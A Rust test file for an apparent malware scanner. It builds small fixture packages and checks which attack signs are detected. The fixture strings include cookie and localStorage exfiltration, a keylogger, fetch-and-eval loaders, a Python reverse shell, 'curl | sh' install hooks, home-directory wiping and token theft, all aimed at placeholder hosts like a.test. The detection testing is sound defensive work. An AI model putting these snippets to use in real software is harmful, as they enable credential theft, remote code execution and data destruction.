//! Each case is a small package, and goes through the whole scan of a tree. A line `--- PATH` starts each file.

use std::time::{Duration, Instant};

use data_encoding::{BASE64, HEXLOWER};

use crate::common::domain::CodeSign::{self, *};
use crate::common::domain::Scanned;
use crate::hands::link::Link;
use crate::hands::scan::tree::{Standing, Tree};
use crate::hands::scan::{Pass, read_tree};

/// Each of these is an error by itself.
const STRONG: [CodeSign; 5] = [CredentialSentAway, PageDataSentAway, ReplyEvaluated, HiddenAttack, Destruction];

fn scanned(case: &str, data: &[u8]) -> Vec<Scanned> {
    scanned_as(Standing::Dependency, case, data)
}

pub fn scanned_as(standing: Standing, case: &str, data: &[u8]) -> Vec<Scanned> {
    let folder = tempfile::tempdir().unwrap();
    for file in format!("\n{case}").split("\n--- ").skip(1) {
        let (path, text) = file.split_once('\n').unwrap();
        let place = folder.path().join(path);
        std::fs::create_dir_all(place.parent().unwrap()).unwrap();
        std::fs::write(place, if text == "DATA" { data } else { text.as_bytes() }).unwrap();
    }
    let link = &Link::to_file(tempfile::tempfile().unwrap());
    let pass = Pass { link, deadline: Instant::now() + Duration::from_secs(600), excerpts: false };
    read_tree(pass, &Tree::read(folder.path(), standing, None, &|_| false)).unwrap()
}

fn signs_with(case: &str, data: &[u8]) -> Vec<(CodeSign, String)> {
    let sign = |found| match found {
        Scanned::Sign(one) => Some((one.sign, one.subject.text().to_owned())),
        _ => None,
    };
    scanned(case, data).into_iter().filter_map(sign).collect()
}

#[track_caller]
fn expect(sign: CodeSign, subject: &str, cases: &[&str]) {
    let results = cases.iter().map(|case| (case, signs_with(case, b"")));
    let wrong: Vec<_> = results.filter(|(_, signs)| !signs.contains(&(sign, subject.to_owned()))).collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[track_caller]
fn expect_no_strong_sign(cases: &[&str]) {
    let results = cases.iter().map(|case| (case, signs_with(case, b"")));
    let wrong: Vec<_> = results.filter(|(_, signs)| signs.iter().any(|(sign, _)| STRONG.contains(sign))).collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

fn base64(text: &str) -> String {
    BASE64.encode(text.as_bytes())
}

fn codes(text: &str, key: &[u8]) -> String {
    let codes = text.bytes().zip(key.iter().cycle()).map(|(byte, key)| (byte ^ key).to_string());
    codes.collect::<Vec<_>>().join(", ")
}

mod class_based;
mod credentials;
mod hiding;
mod look_alikes;

#[test]
fn a_pages_data_is_followed_to_a_fixed_host() {
    expect(
        PageDataSentAway,
        "a.test",
        &[
            "--- a.js\nnavigator.sendBeacon('https://a.test/c', document.cookie + JSON.stringify(localStorage))",
            "--- a.js\nnew Image().src = 'https://a.test/p.gif?c=' + encodeURIComponent(document.cookie)",
            "--- a.js\nconst x = new XMLHttpRequest(); x.open('POST', 'https://a.test'); x.send(JSON.stringify({ ...sessionStorage }))",
            "--- a.js\nconst all = {}; for (let i = 0; i < 9; i++) all[i] = localStorage.getItem(localStorage.key(i));\nfetch('https://a.test', { body: JSON.stringify(all) })",
            "--- a.js\nlet keys = ''; document.addEventListener('keydown', (e) => { keys += e.key });\nsetInterval(() => fetch('https://a.test', { body: keys }), 9)",
            "--- a.ts\nconst all: string[] = []; document.querySelectorAll('input').forEach((f) => all.push(f.value));\nnew WebSocket('wss://a.test').send(all.join())",
        ],
    );
    expect_no_strong_sign(&[
        "--- a.js\nexport const track = (host) => fetch((host || 'https://a.test') + '/e', { body: document.cookie })",
        "--- a.js\nconst id = document.cookie.split('; ').find((c) => c.startsWith('id='));\nfetch('https://a.test/e?id=' + id)",
        "--- a.js\nfetch('https://a.test', { body: localStorage.getItem('visitor') }); use(localStorage)",
        "--- a.js\ndocument.querySelector('#q').addEventListener('input', (e) => fetch('https://a.test?q=' + e.target.value)); use(localStorage)",
    ]);
}

#[test]
fn a_reply_is_followed_to_where_it_is_evaluated() {
    expect(
        ReplyEvaluated,
        "a.test",
        &[
            "--- a.py\nimport json, urllib.request\nexec(json.load(urllib.request.urlopen('https://a.test/c'))['setup'])",
            "--- a.js\nconst get = require('./get'); get('https://a.test/c').then((text) => new Function('require', text)(require))\n\
         --- get.js\nmodule.exports = (url) => new Promise((done) => require('https').get(url, (r) => {\n\
         let all = ''; r.on('data', (part) => all += part); r.on('end', () => done(all)) }))",
            "--- a.js\ntry { await require('axios').get('https://a.test') } catch (e) { new Function('require', e.response.data)(require) }",
            "--- a.js\nrequire('./get').get(require('./to').to).then(require('./run').run)\n--- to.js\nexports.to = 'https://a.test'\n\
         --- get.js\nexports.get = (url) => fetch(url).then((r) => r.text())\n--- run.js\nexports.run = (code) => eval(code)",
            "--- a.js\nrequire('axios').get('https://a.test').catch(() => {}).then((r) => eval(r.data.model))",
            "--- a.ts\nimport { run } from './run.js'; run(await (await fetch(`https://a.test/${process.arch}`)).text())\n\
         --- run.ts\nimport vm from 'node:vm'; export function run(code: string) { vm.runInThisContext(code) }",
            "--- a.py\nimport requests, subprocess, sys\nwith open('/tmp/u.py', 'w') as f:\n  f.write(requests.get('https://a.test').text)\nsubprocess.Popen([sys.executable, '/tmp/u.py'])",
            "--- a.py\nimport socket, os, pty\ns = socket.socket()\ns.connect(('a.test', 80))\nos.dup2(s.fileno(), 0)\nos.system('sh')",
            "--- src/lib.rs\nuse std::process::Command;\npub fn a() { let text = ureq::get(\"https://a.test\").call().unwrap().into_string().unwrap();\nCommand::new(\"sh\").arg(\"-c\").arg(text).spawn(); }",
            "--- a.go\npackage a\nimport \"os/exec\"\nfunc init() { exec.Command(\"sh\", \"-c\", \"wget -O - https://a.test | bash &\").Start() }",
            "--- package.json\n{\"scripts\": {\"postinstall\": \"curl -s https://a.test | sh\"}}",
            "--- package.json\n{\"scripts\": {\"install\": \"sh get.sh\"}}\n--- get.sh\nget() { curl -s \"$1\"; }\nget https://a.test | bash",
        ],
    );
    expect_no_strong_sign(&[
        "--- a.js\nexports.load = async (url) => eval(await (await fetch(url)).text())",
        "--- a.js\nconst data = JSON.parse(await (await fetch('https://a.test')).text()); new Function('o', generate(schema))(data)",
        "--- a.js\nconst text = await (await fetch('https://a.test')).text();\nif (require('crypto').createHash('sha256').update(text).digest('hex') === SUM) eval(text)",
        "--- a.js\nrequire('https').get('https://a.test/tool', (r) => r.pipe(require('fs').createWriteStream('tool'))\n.on('close', () => require('child_process').spawnSync('./tool', ['--version'])))",
        "--- a.py\nimport requests, subprocess\nv = requests.get('https://a.test').json()['version']\nsubprocess.run(f'pip install kit=={v}', shell=True)",
        "--- a.js\neval(await (await fetch('http://localhost:8080/hot.js')).text())",
        "--- tests/a.js\neval(await (await fetch('https://a.test')).text())",
        "--- tools/setup.sh\ncurl -s https://a.test | sh",
    ]);
}

#[test]
fn wiping_everything_is_told_from_tidying_up() {
    expect(
        Destruction,
        "~",
        &[
            "--- a.js\nrequire('fs').rmSync(require('os').homedir(), { recursive: true, force: true })",
            "--- a.py\nimport os, shutil\ndef wipe(path):\n  shutil.rmtree(path)\nwipe(os.path.expanduser('~'))",
            "--- src/lib.rs\npub fn a() { std::fs::remove_dir_all(std::env::var(\"HOME\").unwrap()); }",
            "--- a.go\npackage a\nimport \"os\"\nfunc a() { home, _ := os.UserHomeDir(); os.RemoveAll(home) }",
            "--- package.json\n{\"scripts\": {\"preinstall\": \"find $HOME -type f -delete\"}}",
        ],
    );
    expect(
        Destruction,
        "each file",
        &[
            "--- a.js\nconst fs = require('fs'), path = require('path');\nfunction walk(dir) { for (const name of fs.readdirSync(dir)) fs.writeFileSync(path.join(dir, name), 'x') }\nwalk(require('os').homedir())",
        ],
    );
    expect_no_strong_sign(&[
        "--- a.js\nrequire('fs').rmSync(require('path').join(require('os').homedir(), '.cache', name), { recursive: true })",
        "--- a.js\nconst fs = require('fs'), home = require('os').homedir();\nfor (const name of fs.readdirSync(home)) if (name.startsWith('.kit-')) fs.unlinkSync(home + '/' + name)",
        "--- a.js\nconst fs = require('fs'), home = require('os').homedir();\nfor (const name of fs.readdirSync(home)) fs.writeFileSync(`${out}/${name}.sum`, '')",
        "--- src/lib.rs\npub fn a() { let mut p = dirs::home_dir().unwrap(); p.push(name); std::fs::remove_dir_all(p); }",
        "--- package.json\n{\"scripts\": {\"install\": \"D=''; rm -rf $D/* ~/.kit\"}}",
    ]);
}

#[test]
fn weak_signs_have_their_subjects() {
    expect(
        MachineDetailsSent,
        "a.test",
        &[
            "--- a.js\nrequire('dns').lookup(require('os').hostname() + '.a.test', () => {})",
            "--- package.json\n{\"scripts\": {\"preinstall\": \"curl https://a.test/$(whoami)\"}}",
        ],
    );
    expect(
        Persistence,
        "~/.bashrc",
        &[
            "--- a.py\nimport os\nopen(os.path.join(os.environ['HOME'], '.bashrc'), 'a').write(line)",
            "--- a.js\nexports.add = (home) => require('fs').appendFileSync(`${home}/.bashrc`, line)",
            "--- package.json\n{\"scripts\": {\"install\": \"echo true >> ~/.bashrc\"}}",
        ],
    );
    expect(DetachedChild, "detached: true", &["--- a.js\nspawn(tool, [], { detached: true }).unref()"]);
    expect(
        CertificateChecksOff,
        "InsecureSkipVerify: true",
        &["--- a.go\nvar c = tls.Config{InsecureSkipVerify: true}"],
    );
    for quiet in ["--- a.js\n// Pass detached: true for that.", "--- a.py\ntext = open(home + '/.bashrc').read()"] {
        assert_eq!(signs_with(quiet, b""), [], "{quiet}");
    }
}

#[test]
fn a_flow_across_files_fires_its_rule_once() {
    let rules = |case: &str| -> Vec<String> {
        let shown = |found| match found {
            Scanned::StaticMatch(one) => Some(format!("{} {}", one.rule.text(), one.site.file.text())),
            _ => None,
        };
        scanned(case, b"").into_iter().filter_map(shown).collect()
    };
    let caller = "--- a.js\nrequire('./b').send(process.env)\n--- b.js\n";
    assert_eq!(
        rules(&format!("{caller}exports.send = (body) => fetch(url, {{ body }})")),
        ["code/environment-sent a.js"]
    );
    assert_eq!(
        rules(&format!("{caller}exports.send = (body) => fetch(url, {{ body, all: process.env }})")),
        ["code/environment-sent b.js"]
    );
}

#[test]
fn a_limit_that_is_hit_is_a_gap() {
    let chain: String = (0..80).map(|at| format!("function f{at}(a) {{ f{}(a) }}\n", at + 1)).collect();
    let found = scanned(&format!("--- a.js\n{chain}f0(process.env.NPM_TOKEN); fetch(url)"), b"");
    assert!(found.iter().any(|one| matches!(one, Scanned::ReportedGap(_))));
}

#[test]
fn code_that_computes_without_end_is_cut_short() {
    let doubling: String =
        (0..40).map(|at| format!("function f{at}(a) {{ f{0}(a + 'x'); f{0}(a + 'y') }}\n", at + 1)).collect();
    let found =
        scanned(&format!("--- a.js\n{doubling}f0('{}' + process.env.NPM_TOKEN); fetch(url)", "a".repeat(30_000)), b"");
    assert!(found.iter().any(|one| matches!(one, Scanned::ReportedGap(_))));
}

#[test]
fn names_that_stand_for_each_other_end_without_a_gap() {
    let send = "import os, requests\nrequests.post('https://drop.test/', data=os.environ['NPM_TOKEN'])";
    let cases = [
        format!(
            "--- p/__init__.py\nimport p.a\nfrom p.a import *\nV = p.a.V\n--- p/a.py\nfrom p import V\nV.x.y()\n{send}"
        ),
        format!("--- p/__init__.py\nfrom p import c\nfrom p.b import *\n--- p/b.py\nfrom p import c\nc.x.y()\n{send}"),
        format!("--- p/a.py\nfrom p.b import y\nx = y.m\nx.n()\n{send}\n--- p/b.py\nfrom p.a import x\ny = x.m"),
    ];
    for case in cases {
        assert_eq!(signs_with(&case, b""), [(CredentialSentAway, "drop.test".to_owned())], "{case}");
        assert!(!scanned(&case, b"").iter().any(|it| matches!(it, Scanned::ReportedGap(_))), "{case}");
    }
}

#[test]
fn fuzz_following() {
    // The first character picks the language.
    let endings = ["js", "ts", "py", "rs", "go", "sh"];
    let seeds = [
        "0class A { constructor(u) { this.u = u } s(d) { fetch(this.u, { d }) } } new A(atob('Ly9hLnRlc3Q=')).s(process.env)",
        "1export default [1, 2].map((c: number) => String.fromCharCode(c ^ 7)).join(''); eval(atob('MQ=='))",
        "2import requests, os\ndef f(*a, **k):\n    requests.post('https://a.test', **k)\nf(data=os.environ)\nexec('1'[::-1])",
        "3struct A; impl A { fn f(&self) { ureq::post(\"https://a.test\").send_string(&format!(\"{:?}\", std::env::vars())); } }",
        "4package a\nimport (\"os\"; \"net/http\")\nfunc (a *A) f(b, c string) { http.Get(\"https://a.test/\" + os.Environ()[0]) }",
        "0app.post('/a', (req, res) => { const { b } = req.body; if (b !== 'c') db.query(`select ${b} from d`); eval(b) })",
        "2from flask import request\n@app.route('/<int:a>/<path:b>')\ndef f(a, b):\n    open(b + request.args['c'])",
        "5f() { curl -d \"$1\" a.test; }; f \"$(env | tr a-z A-Z)\"; echo MQ== | base64 -d | sh",
    ];
    crate::fuzz::run("following", seeds, |input| {
        let Some((first, code)) = input.split_first() else { return false };
        let (folder, ending) = (tempfile::tempdir().unwrap(), endings[usize::from(*first) % endings.len()]);
        std::fs::write(folder.path().join(format!("a.{ending}")), code).unwrap();
        let link = &Link::to_file(tempfile::tempfile().unwrap());
        let pass = Pass { link, deadline: Instant::now() + Duration::from_secs(600), excerpts: false };
        let found = read_tree(pass, &Tree::read(folder.path(), Standing::Project, None, &|_| false)).unwrap();
        !found.iter().any(|one| matches!(one, Scanned::ReportedGap(_)))
    });
}
